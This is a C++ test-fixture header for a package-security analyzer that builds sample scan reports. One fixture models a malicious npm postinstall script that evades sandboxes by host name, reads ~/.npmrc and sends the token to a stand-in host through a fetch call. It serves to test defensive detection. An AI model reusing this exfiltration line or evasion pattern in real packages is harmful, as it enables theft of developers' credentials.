#pragma once

#include <sstream>
#include <string>
#include <vector>

#include "analyzer/report/writer.h"
#include "analyzer/verdict/decide.h"

namespace pkgward {

inline PackageReport quiet_report(const std::string& name = "demo", const std::string& version = "1.0.0") {
  return {.input = name + ".tgz",
          .name = name,
          .version = version,
          .sha256 = std::string(64, 'a'),
          .verdict = Verdict::kAllow,
          .complete = true};
}

// Sends a token out at install, behind a check of the host name, from a base64 layer.
inline PackageReport stealer_report() {
  PackageReport report = quiet_report();
  const std::string upload = "fetch('https://collect.example/x', {body: token})";
  report.findings.push_back(
      {.rule = "exfiltration.credential-to-network",
       .category = "exfiltration",
       .severity = Severity::kCritical,
       .verdict = Verdict::kBlock,
       .file = "setup.js",
       .line = 4,
       .message = "sends ~/.npmrc to https://collect.example/x",
       .attack = {"T1041"},
       .trace = {{StepRole::kEntry, "package.json", 3, 1, "postinstall runs node setup.js", "",
                  R"("postinstall": "node setup.js")"},
                 {StepRole::kGuard, "setup.js", 2, 5, "checks the host name against 'sandbox'", "probe.host",
                  "if (os.hostname().includes('sandbox')) process.exit()", 4},
                 {StepRole::kSource, "setup.js", 3, 11, "reads ~/.npmrc", "credential.npm", "\ttoken = read(npmrc)", 9},
                 {StepRole::kSink, "setup.js", 4, 1, "contacts https://collect.example/x", "", upload, 0, 1}},
       .fingerprint = "0123456789abcdef"});
  report.entries = {{"postinstall", Phase::kInstall, "node setup.js"}};
  report.behaviours = {{"file.read", Phase::kInstall, "{home}/.npmrc", {}, {"probe.host"}, "setup.js", 3},
                       {"network.send",
                        Phase::kInstall,
                        "https://collect.example/x",
                        {"credential.npm"},
                        {"probe.host"},
                        "setup.js",
                        4}};
  report.layers = {{Language::kJavaScript, "setup.js", 4, 0, {"base64"}, upload}};
  decide(report);
  return report;
}

inline std::string render(std::string_view format, const std::vector<PackageReport>& reports,
                          ReportContext context = {}) {
  context.version = "1.2.3";
  context.rules_digest = "feed";
  std::ostringstream out;
  const auto writer = make_writer(format, out, context);
  for (const PackageReport& report : reports) writer->add(report);
  writer->finish();
  return out.str();
}

}  // namespace pkgward
